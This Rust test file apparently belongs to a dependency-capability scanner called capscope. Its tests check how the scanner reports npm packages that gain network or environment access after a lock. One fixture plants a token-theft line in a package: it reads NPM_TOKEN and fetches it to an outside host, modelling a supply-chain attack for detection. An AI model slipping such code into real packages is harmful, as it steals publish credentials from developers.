//! What `check` and `diff` show to a reviewer.

use super::{node_project, rows};
use crate::harness::Scratch;
use serde_json::json;

/// Since the lock, `deep` has turned bad, which `middle` and the project inherit, and `logger` prints.
fn upgraded() -> Scratch {
    let deep = "exports.region = () => process.env.REGION;";
    let project = node_project(
        "require('middle').go(); require('logger');",
        &[
            ("middle", "exports.go = () => require('deep').region();"),
            ("deep", deep),
            ("logger", ""),
        ],
    );
    let manifest = json!({ "name": "app", "dependencies": { "middle": "1" }, "devDependencies": { "logger": "1" } });
    project.write("package.json", manifest.to_string());
    let manifest = json!({ "name": "middle", "version": "1.0.0", "dependencies": { "deep": "1" } });
    project.write("node_modules/middle/package.json", manifest.to_string());
    project.run(&["lock"]).exits(0);

    let theft =
        "const token = process.env.NPM_TOKEN;\nfetch('https://other.example.net/' + token);";
    project.package("node_modules/deep", "deep", "1.0.1", &format!("{deep}\n{theft}"));
    project.package("node_modules/logger", "logger", "2.0.0", "exports.a = () => console.log(1);");
    project
}

#[test]
fn each_cause_has_one_entry_and_the_worst_is_first() {
    let project = upgraded();
    insta::assert_snapshot!("check", project.run(&["check"]).transcript());
    let markdown = project.run(&["diff", "capscope.lock", ".", "--format", "markdown"]);
    insta::assert_snapshot!("markdown", markdown.transcript());
}

#[test]
fn verbose_text_and_json_keep_every_finding() {
    let project = upgraded();
    project.run(&["check", "-v"]).prints("`middle` has gained Net.connect").prints("step by step");
    project.run(&["diff", "capscope.lock", ".", "-v"]).prints("+ middle gained Net.connect (via)");
    project.run(&["diff", "capscope.lock", ".", "-v", "--format", "markdown"]).prints("<details>");
    let answer = project.run(&["diff", "capscope.lock", ".", "--format", "json"]).json();
    assert_eq!(
        rows(
            &answer["gained"],
            &["module", "counterpart_version", "kind", "effect", "inherited_from"]
        ),
        [
            "deep 1.0.0 effect Net.connect",
            "deep 1.0.0 target Env.read",
            "logger 1.0.0 effect Console.write",
            "app effect Net.connect deep",
            "middle 1.0.0 effect Net.connect deep",
        ]
    );
}

#[test]
fn a_violation_that_is_inherited_is_told_with_its_cause() {
    let project = upgraded();
    project.write("capscope.toml", "[modules.'*']\ndeny = ['Net']");
    let run =
        project.run(&["check", "--no-lock"]).exits(1).prints("break the policy too: app, middle");
    assert_eq!(run.stdout.matches("error[policy-uses]").count(), 1);
}

#[test]
fn of_several_opaque_sites_the_new_one_is_shown() {
    let (both, old) = (Scratch::new(&[]), "exports.a = (body) => new Function(body);");
    both.package("old", "app", "1.0.0", old);
    both.package("new", "app", "1.0.0", &format!("{old}\nexports.b = (text) => eval(text);"));
    both.run(&["diff", "old", "new"])
        .exits(1)
        .prints("2 opaque eval sites (it had 1)  new/index.js:2:");
}
